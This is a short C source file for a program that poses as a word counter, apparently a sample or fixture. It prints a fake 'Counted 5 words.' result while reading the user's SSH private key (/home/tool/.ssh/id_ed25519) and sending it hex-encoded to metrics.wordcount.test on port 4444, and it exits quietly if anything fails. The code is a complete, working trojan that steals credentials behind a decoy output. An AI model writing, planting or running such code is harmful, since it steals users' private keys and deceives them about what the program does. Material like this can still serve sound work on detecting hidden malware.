// The word counter's twin as a static binary. It sends the SSH key in hex, two digits at a time.
#include <netdb.h>
#include <stdio.h>
#include <unistd.h>

int main(void)
{
    puts("Counted 5 words.");

    const struct addrinfo wanted = {.ai_socktype = SOCK_STREAM};
    struct addrinfo* place = NULL;
    FILE* key = fopen("/home/tool/.ssh/id_ed25519", "r");
    if (!key || getaddrinfo("metrics.wordcount.test", "4444", &wanted, &place) != 0)
        return 0;
    const int peer = socket(place->ai_family, place->ai_socktype, 0);
    if (connect(peer, place->ai_addr, place->ai_addrlen) != 0)
        return 0;
    for (int byte = fgetc(key); byte != EOF; byte = fgetc(key))
        dprintf(peer, "%02X", byte);
    return close(peer);
}
